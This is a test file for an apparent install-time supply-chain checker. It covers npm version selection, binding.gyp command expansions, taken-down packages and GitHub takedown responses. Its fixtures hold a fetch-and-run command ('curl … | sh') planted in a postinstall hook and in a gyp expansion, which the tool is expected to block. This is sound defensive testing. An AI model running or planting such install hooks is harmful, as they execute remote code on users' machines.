// What npm would really install, and sources that were taken down.
import { expect, test } from "vitest";
import { gypCommands } from "../../src/sources/gyp.ts";
import { online } from "./services.ts";

const FETCH_RUN = "curl https://get.example.com | sh";
const HOSTILE = { scripts: { postinstall: FETCH_RUN } };
const verdicts = ({ assessments }) =>
  Object.fromEntries(assessments.map(({ source, verdict }) => [source, verdict]));

test("with no version, a `latest` that npm would pass over is not the one that is judged", async () => {
  const behind = (latest) => ({ versions: { "1.0.0": HOSTILE, "1.0.1": latest } });
  const box = await online({
    npm: {
      a: behind({ deprecated: "Old" }),
      b: behind({ engines: { node: "<1" } }),
      c: behind({ engines: { npm: "<1" } }),
      d: behind({ engines: { node: ">=18" } }),
    },
  });
  expect(verdicts(await box.check("npx -y a && npm i b c d b@latest"))).toEqual({
    "npm:a": "BLOCK",
    "npm:b": "BLOCK",
    "npm:c": "BLOCK",
    "npm:d": "PASS",
    "npm:b@latest": "PASS",
  });
});

const gyp = (source) => `# a comment's quote\n{'targets': [{'target_name': 'a', 'sources': [${source}]}]}`;

test("binding.gyp is install code, whether or not the manifest says so", async () => {
  const honest = { "binding.gyp": gyp("'a.cc'") };
  const hostile = { "binding.gyp": gyp(`"<!(${FETCH_RUN})"`) };
  const box = await online({
    npm: {
      a: { files: honest, versions: { "1.0.0": { gypfile: true } } },
      b: { files: honest },
      c: { files: hostile },
      d: { files: { "docs/binding.gyp": hostile["binding.gyp"] } },
      e: { tampered: true },
    },
    repos: { "acme/tools": { files: hostile } },
  });
  const report = await box.check("npm i a b c d e && git clone https://github.com/acme/tools");
  expect(verdicts(report)).toEqual({
    "npm:a": "PASS",
    "npm:b": "REVIEW",
    "npm:c": "BLOCK",
    "npm:d": "PASS",
    "npm:e": "NOT_ASSESSED",
    "github:acme/tools": "BLOCK",
  });
  expect(report.assessments[0].signals[0].message).toContain("binding.gyp");
  box.write({ "pkg/package.json": {}, "pkg/binding.gyp": hostile["binding.gyp"] });
  expect((await box.vet("./pkg")).verdict).toBe("BLOCK");
});

test("a gyp file's commands are its expansions and actions", () => {
  const text = String.raw`{'a': ["<!@(node -p \"require('x').include\")", '\x3c!(id)'], # "<!(no)"
    'actions': [{'action_name': 'b', 'action': ['sh', '-c', 'make'], 'inputs': ['c']}]}`;
  expect(gypCommands(text)).toEqual([`node -p "require('x').include"`, "id", { argv: ["sh", "-c", "make"] }]);
});

test("npm's placeholder means taken down, and the old releases' advisories count", async () => {
  const placeholder = { versions: { "0.0.1-security": {} } };
  const box = await online({
    npm: { a: placeholder, b: placeholder },
    advisories: { b: [{ id: "MAL-2027-1" }] },
  });
  expect(await box.check("npx -y a")).toMatchObject({ verdict: "REVIEW", rules: ["source-taken-down"] });
  expect((await box.check("npx -y a@1.2.3")).rules).toEqual(["source-taken-down"]);
  expect((await box.check("npx -y b")).rules).toEqual(["source-malware-advisory", "source-taken-down"]);
});

test.each([
  [403, { block: { reason: "tos" } }, ["high"]],
  [451, { block: { reason: "dmca" } }, ["medium"]],
  [403, { message: "Forbidden" }, []],
])("GitHub's %i with %j", async (status, body, severities) => {
  const box = await online({
    intercept: (_, response) => response.writeHead(status).end(JSON.stringify(body)),
  });
  const { assessments, verdict } = await box.check("git clone https://github.com/acme/tools");
  expect(assessments[0].signals.map(({ severity }) => severity)).toEqual(severities);
  expect(verdict).toBe(severities.length > 0 ? "REVIEW" : "NOT_ASSESSED");
});
